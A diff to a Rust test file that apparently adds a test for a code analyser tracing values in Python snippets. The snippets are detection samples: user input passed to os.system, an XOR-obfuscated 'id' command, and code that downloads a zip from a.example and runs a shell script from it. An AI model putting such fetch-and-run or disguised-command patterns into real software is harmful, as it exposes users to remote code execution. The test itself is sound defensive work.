@@ -70,6 +70,32 @@ fn python_values_keep_their_origins_and_no_others() {
 }
 
 #[test]
+fn values_cross_globals_base_classes_and_ciphers() {
+    check(
+        "a.py",
+        &[
+            (
+                "import os\nd = 1\ndef a():\n    global d\n    d = input()\ndef b():\n    os.system(d)\na()\nb()",
+                &["Shell * [Input]"],
+            ),
+            ("import os\nd = 'ls'\ndef a():\n    d = input()\na()\nos.system(d)", &["!Input]"]),
+            (
+                "import os\nclass B:\n    def go(self, c): os.system(c)\nclass A(B):\n    x = 1\nA().go('id')",
+                &["Run id"],
+            ),
+            (
+                "import os\nk = b'ab'\nos.system(bytes(c ^ k[i % len(k)] for i, c in enumerate(b'\\x08\\x06')))",
+                &["Run id DISGUISED"],
+            ),
+            (
+                "import io, os, requests, zipfile\nzipfile.ZipFile(io.BytesIO(requests.get('https://a.example').content)).extractall('z')\nos.system('sh z/a.sh')",
+                &["File z/a.sh [a.example]"],
+            ),
+        ],
+    );
+}
+
+#[test]
 fn javascript_is_followed() {
     check(
         "a.js",
